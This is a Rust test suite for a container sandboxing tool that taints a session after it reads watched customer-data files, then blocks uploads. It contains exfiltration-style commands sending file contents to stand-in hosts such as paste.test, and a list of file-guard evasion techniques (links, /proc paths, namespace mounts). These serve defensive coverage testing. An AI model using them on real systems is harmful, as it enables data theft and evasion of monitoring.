//! Every open below a path that a guard names is checked as an action.

use rustix::process::Signal;
use serde_json::{Value, json};

use super::{succeeding, succeeds};
use crate::containers::machine::{BUSYBOX, await_shell, engines};
use crate::lab::running::EVAL_LOOP;
use crate::lab::{Lab, Running, eventually, skip_without};

const TAINT: &str = r#"[policy]
allowedHosts = ["*.test"]
guards = [{ handler = "taint", params = { sources = { actions = ["fs:read"], paths = ["./customer-data"] }, except = { hosts = ["model.test"] } } }]"#;

/// The rows of the table in `docs/reference/coverage.md`. Each prints the file's text, if it can get it.
const WAYS_TO_READ: [(&str, &str); 16] = [
    ("`cat`", "cat data/list"),
    ("`mmap`", "probe read mmap data/list"),
    ("`openat2`", "probe read openat2 data/list"),
    ("An `O_PATH` handle, opened again through `/proc`", "probe read handle data/list"),
    ("A file that is opened for writing too", "cat <>data/list"),
    ("A relative path from inside", "cd data/deep && cat ../list"),
    ("`/proc/self/cwd`", "cat /proc/self/cwd/data/list"),
    ("A symbolic link", "ln -sf data/list link && cat link"),
    ("A hard link", "ln -f data/list hard && cat hard"),
    ("Moving the file out", "mv data/movable moved; cat moved"),
    ("Moving a directory out", "mv data/deep shallow; cat shallow/list"),
    ("Renaming the watched directory", "mv data other; cat other/list"),
    ("`tar`", "tar -c data/list"),
    ("Executing it", "data/program"),
    (
        "A bind mount in a namespace of its own",
        "mkdir -p view; unshare -Urm sh -c 'mount --rbind data view; umount -l data; cat view/list'",
    ),
    (
        "An overlay in a namespace of its own",
        "mkdir -p view empty; unshare -Urm sh -c 'mount -t overlay o -o lowerdir=data:empty view; cat view/list'",
    ),
];

fn with_data(directory: &str) -> Lab {
    let lab = Lab::new();
    for file in ["list", "movable", "deep/list"] {
        lab.write(&format!("{directory}/{file}"), "customers\n");
    }
    lab
}

/// `start` returns a shell in the lab. It runs under `outbound` unless its flag is true.
fn column(start: impl Fn(&Lab, bool) -> Running) -> Vec<&'static str> {
    let [free, lab] = [(); 2].map(|()| with_data("data"));
    for lab in [&free, &lab] {
        // The program prints the text without opening a file.
        lab.write("data/program", "#!/bin/echo customers\n");
        succeeds(lab.shell("chmod +x data/program"));
    }
    lab.configure(&TAINT.replace("customer-data", "data")).write_config();
    let reads = || {
        lab.read("log")
            .lines()
            .filter(|line| line.contains(r#""state":"succeeded""#) && line.contains("fs:read"))
            .count()
    };
    let (mut free, mut confined) =
        (await_shell(start(&free, true)), await_shell(start(&lab, false)));
    let gets_text = |shell: &mut Running, way: &str| {
        shell.ask(&format!("({way}) 2>&1 </dev/null | grep -c customers")) != "0"
    };
    let cell = |(_, way): &(_, &str)| {
        let before = reads();
        assert!(gets_text(&mut free, way), "{way} does not work without outbound");
        assert_eq!(free.ask("mv other data 2>/dev/null; echo"), "");
        if !gets_text(&mut confined, way) {
            return "refused";
        }
        eventually(|| reads() > before, || format!("an entry for {way}"));
        "in history"
    };
    let cells = WAYS_TO_READ.iter().map(cell).collect();
    free.finish();
    confined.finish();
    cells
}

#[test]
fn the_manuals_table_of_ways_to_read_matches_the_history() {
    let engines: Vec<_> = engines().collect();
    if engines.len() < 2 || skip_without(&["unshare"]) {
        return;
    }
    let confined = "outbound $ENGINE --config outbound.toml --record log";
    let mut columns = vec![column(|lab, is_free| {
        let start = if is_free { String::new() } else { format!("ENGINE=run; {confined} --") };
        Running::start(lab.command("bash").args(["-c", &format!("{start} sh -c '{EVAL_LOOP}'")]))
    })];
    columns.extend(engines.iter().map(|machine| {
        column(|lab, is_free| {
            let start = if is_free { "$ENGINE" } else { confined };
            let flags = r#"--rm -i -u 65534:65534 --security-opt seccomp=unconfined -v "$PWD:/work" -w /work"#;
            machine.as_user(lab, &format!("{start} run {flags} {BUSYBOX} sh -c '{EVAL_LOOP}'"))
        })
    }));
    let mut table = "| Way to read | `run` | `docker` | `podman` |\n|---|---|---|---|\n".to_owned();
    for (row, (title, _)) in WAYS_TO_READ.iter().enumerate() {
        table += &format!(
            "| {title} | {} |\n",
            columns.iter().map(|column| column[row]).collect::<Vec<_>>().join(" | ")
        );
    }
    let page = std::fs::read_to_string(concat!(
        env!("CARGO_MANIFEST_DIR"),
        "/../docs/reference/coverage.md"
    ));
    assert!(page.unwrap().contains(&table), "docs/reference/coverage.md should have:\n{table}");
}

#[test]
fn reading_a_watched_file_taints_the_container() {
    let lab = with_data("customer-data");
    let (paste, model) = (lab.origin("paste.test"), lab.origin("model.test"));
    let send = "status -d a https://paste.test/; status -d a https://model.test/";
    let script = format!(
        "ls -lR >/dev/null; cat outbound.toml >/dev/null; {send}; cat customer-data/list; {send}"
    );
    lab.configure(TAINT).run(&["--record", "log"], &script).prints(&[
        "200",
        "200",
        "customers",
        "403 tainted",
        "200",
    ]);
    assert_eq!((paste.seen().len(), model.seen().len()), (1, 2));
    let lines = lab.read("log");
    let entries =
        lines.lines().map(|line| serde_json::from_str::<Value>(line).unwrap()["entry"].take());
    let reads: Vec<_> = entries
        .filter(|entry| entry["action"] == "fs:read" && entry["state"] == "succeeded")
        .collect();
    assert_eq!(
        reads.iter().map(|read| [&read["path"], &read["source"]]).collect::<Vec<_>>(),
        [[&json!(lab.path("customer-data/list")), &json!("sandbox")]]
    );

    // The shell opens this file before the run starts.
    let script = "outbound run --config outbound.toml -- curl -s -d @- https://paste.test/ <customer-data/list";
    assert!(lab.shell(script).stdout.contains("tainted"));
    assert_eq!(paste.seen().len(), 1);
}

#[test]
fn a_watched_path_may_be_in_the_home_a_link_a_glob_or_created_later() {
    for (path, file) in [
        ("~/crm", "~/crm/list"),
        ("./link", "~/crm/list"),
        ("./100% ?/*.csv", "100% ?/a.csv"),
        ("./later", "later/list"),
        ("./links", "links/crm/list"),
    ] {
        let lab = with_data("~/crm");
        let origin = lab.origin("paste.test");
        succeeds(lab.shell("ln -s ~/crm link; mkdir links; ln -s ~/crm links/crm"));
        lab.configure(&format!(
            "files.read = ['~/crm']\n{}",
            TAINT.replace("./customer-data", &path.replace('%', "%25").replace('?', "%3F"))
        ));
        let mut run = lab.start(&[], EVAL_LOOP);
        assert_eq!(run.ask("status https://paste.test/"), "200");
        lab.write(file, "customers\n");
        assert_eq!(run.ask(&format!("cat '{}'", lab.path(file).display())), "customers");
        assert_eq!(
            (&*run.ask("status https://paste.test/"), origin.seen().len()),
            ("403 tainted", 1),
            "{path}"
        );
    }
}

#[test]
fn a_denied_open_is_eacces_and_changes_nothing() {
    let tries = [
        "cat data/list",
        "echo x >data/list",
        "touch data/new",
        "mkdir data/directory",
        "rm data/movable",
        "mv data/list data/deep/",
    ];
    let lab = with_data("data");
    lab.configure("policy.guards = [{ handler = 'rateLimit', match = { actions = ['fs:*'], paths = ['./data'] }, params.limit = 1 }]");
    let script = format!("cat data/list; cat data/list 2>&1\n{}", succeeding(&tries));
    let denied = ["customers", "cat: data/list: Permission denied"];
    lab.run(&[], &script).prints(&denied).reports("data/list: ").reports("(rate-limited)");
    for machine in engines() {
        lab.write(
            "script",
            script.replace("2>&1\nif", "2>&1 | sed \"s/can't open '\\(.*\\)'/\\1/\"\nif"),
        );
        let script = format!(
            r#"outbound $ENGINE --config outbound.toml run --rm -v "$PWD:/work" -w /work {BUSYBOX} sh script"#
        );
        machine.run(&lab, &script).prints(&denied);
    }
    lab.shell("cat data/list data/movable; ls data").prints(&[
        "customers",
        "customers",
        "deep",
        "list",
        "movable",
    ]);
    lab.configure("").run(&[], &succeeding(&tries)).prints(&tries);
}

#[test]
fn an_open_waits_for_approval_without_blocking_others() {
    let lab = with_data("data");
    let server = lab.serve();
    lab.write("own.toml", "policy.guards = [{ handler = 'requireApproval', match = { actions = ['fs:read'], paths = ['./data'] }, params = { reads = true, waitSeconds = 100 } }]");
    let mut run = lab.join("box", &["--config", "own.toml"]);
    for (decision, result) in [("grant", "customers"), ("deny", "Permission denied")] {
        assert_eq!(run.ask("cat data/list 2>&1 & touch other && echo went on"), "went on");
        let pending =
            || server.get("/approvals?state=pending")["items"][0]["id"].as_str().map(str::to_owned);
        eventually(|| pending().is_some(), || "the approval".into());
        assert_eq!(run.ask("touch more && echo still"), "still");
        server.call(
            &format!("POST /approvals/{}", pending().unwrap()),
            json!({"decision": decision}),
        );
        run.wait_for(result);
    }
}

#[test]
fn no_watched_file_opens_while_the_server_is_down() {
    let lab = with_data("customer-data");
    let server = lab.serve();
    lab.write("own.toml", TAINT);
    let mut run = lab.join("box", &["--config", "own.toml"]);
    assert_eq!(run.ask("can cat customer-data/list"), "yes");
    server.process.signal(Signal::KILL);
    drop(server);
    assert_eq!(run.ask("echo $(can cat customer-data/list; can cat own.toml)"), "no yes");
    let _server = lab.serve();
    run.wait_for_stderr("the server is back");
    eventually(|| run.ask("can cat customer-data/list") == "yes", || "the read".into());
    assert_eq!(run.ask("status https://paste.test/"), "403 tainted");
}

#[test]
fn a_rule_for_a_path_that_cannot_be_watched_is_refused() {
    let lab = with_data("~/crm");
    let output = lab.configure(&TAINT.replace("./customer-data", "~/crm")).run(&[], "echo started");
    assert_eq!(
        output
            .prints(&[])
            .reports("crm for fs:read, which cannot be watched")
            .reports("--read")
            .status
            .code(),
        Some(125)
    );
    for machine in engines() {
        let script =
            format!("outbound $ENGINE --config outbound.toml run --rm {BUSYBOX} echo started");
        machine.run(&lab, &script).prints(&[]).reports("it is in no bind mount of the container");
    }

    let server = lab.configure("").serve();
    lab.write("own.toml", TAINT);
    let _run = lab.join("box", &["--config", "own.toml"]);
    let set = |path: Value| {
        let guard = json!({"handler": "taint", "params": {"sources": {"actions": ["fs:read"], "paths": [path]}, "then": "reads"}});
        server.try_call("PUT /containers/box", json!({"policy": {"guards": [guard]}}))
    };
    let refused = set(json!(lab.path("other")));
    assert!(
        refused.status == 409 && refused.body.contains("is running and does not watch"),
        "{}",
        refused.body
    );
    assert_eq!(set(json!("./customer-data")).status, 400);
    assert_eq!(set(json!(lab.path("customer-data"))).status, 200);
}

#[test]
fn a_containers_rule_may_name_the_path_inside_or_a_mounted_file() {
    for (machine, (path, mount)) in engines().flat_map(|machine| {
        [("/data", "customer-data:/data:ro"), ("./customer-data", "customer-data/list:/data/list")]
            .map(|case| (machine, case))
    }) {
        let lab = with_data("customer-data");
        let origin = lab.origin("paste.test");
        lab.configure(&TAINT.replace("./customer-data", path));
        let inside = "probe get https://paste.test/; cat /data/list; probe get https://paste.test/ | head -c 3";
        let script = format!(
            r#"outbound $ENGINE --config outbound.toml run --rm -v "$PWD"/{mount} {BUSYBOX} sh -c '{inside}'"#
        );
        machine.run(&lab, &script).prints(&["200 paste.test", "customers", "403"]);
        assert_eq!(origin.seen().len(), 1);
    }
}

#[test]
fn reading_gits_copy_of_a_watched_file_is_a_read() {
    let lab = super::repository();
    lab.write("customer-data/list", "customers\n");
    let origin = lab.origin("paste.test");
    lab.configure(TAINT);
    // The file is in a commit, but no longer in the index.
    succeeds(lab.shell(
        "git add customer-data; git commit -qm data; git rm -qr --cached customer-data; git commit -qm untracked",
    ));
    let send = "status https://paste.test/";
    let show = format!("git show HEAD~:customer-data/list; {send}");
    let other_work = "git log -p src >/dev/null; echo more >>src/main.c; git commit -qam more; git reset -q HEAD~";
    let moves = succeeding(&["perl -e 'exit !rename(qw(.git/objects), qw(moved))'"]);
    lab.run(&[], &format!("{other_work}; {moves}{send}; {show}"))
        .prints(&["200", "customers", "403 tainted"])
        .reports("git has a copy of");
    succeeds(lab.shell("git gc -q"));
    lab.run(&[], &format!("{send}; {show}")).prints(&["200", "customers", "403 tainted"]);
    assert_eq!(origin.seen().len(), 2);
}
